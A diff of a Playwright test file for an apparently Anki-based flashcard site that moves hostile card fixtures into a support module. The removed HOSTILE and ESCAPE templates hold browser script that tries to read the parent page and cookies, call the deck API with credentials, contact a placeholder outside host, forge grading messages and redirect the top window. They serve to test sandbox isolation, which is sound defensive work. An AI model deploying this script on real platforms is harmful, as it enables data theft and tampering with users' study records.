@@ -6,6 +6,7 @@ import pytest
 from playwright.sync_api import expect
 
 from tests.support.files import ANKI
+from tests.support.hostile_card import ESCAPE, HOSTILE
 from tests.support.packages import GUIDS, edited_package
 from tests.support.site import wait_for
 
@@ -168,42 +169,6 @@ def test_scripts_keep_state_from_question_to_answer_but_not_to_the_next_card(stu
         page.keyboard.press("Space")
         expect(visitor.card.locator("#out")).to_have_text("run 2 library")
         page.keyboard.press("4")
-
-
-HOSTILE = """{{Front}}<pre id=out></pre><link rel=preconnect href="%(outside)s"><script>
-const base = new URL(document.baseURI).origin, results = {};
-const loads = (tag, url) => new Promise((onload, onerror) =>
-    document.body.append(Object.assign(document.createElement(tag), { onload, onerror, src: url })));
-const attempts = {
-    page: () => top.document.body.innerHTML,
-    stage: () => parent.document.body.innerHTML,
-    cookie: () => { if (!document.cookie) throw 0; },
-    api: () => fetch(`${base}/api/v1/decks/`, { credentials: "include", mode: "no-cors" }),
-    apiImage: () => loads("img", `${base}/api/v1/decks/`),
-    fetch: () => fetch("%(outside)s/fetch", { mode: "no-cors" }),
-    image: () => loads("img", "%(outside)s/image"),
-    script: () => loads("script", "%(outside)s/script"),
-    webrtc: () => new RTCPeerConnection(),
-    popup: () => window.open("%(outside)s/popup").focus(),
-    navigate: () => { top.location = "%(outside)s/top"; },
-};
-(async () => {
-    for (const [name, attempt] of Object.entries(attempts)) {
-        try { await attempt(); results[name] = "got through"; } catch { results[name] = "refused"; }
-    }
-    navigator.sendBeacon("%(outside)s/beacon");
-    for (const target of [parent, top]) for (const type of ["grade", "key", "answer", "constructor"])
-        target.postMessage({ type, key: "3", rating: 3 }, "*");
-    for (const key of [" ", " ", "3", "Enter"])
-        document.body.dispatchEvent(new KeyboardEvent("keydown", { key, bubbles: true }));
-    pycmd("ease3");
-    sessionStorage.results = out.textContent = JSON.stringify(results);
-})();
-</script>"""
-ESCAPE = """<pre id=out></pre><script>
-out.textContent = sessionStorage.results;
-window.leave = () => location = "%(outside)s/self";
-</script>"""
 
 
 def test_a_hostile_card_gets_nowhere(study):
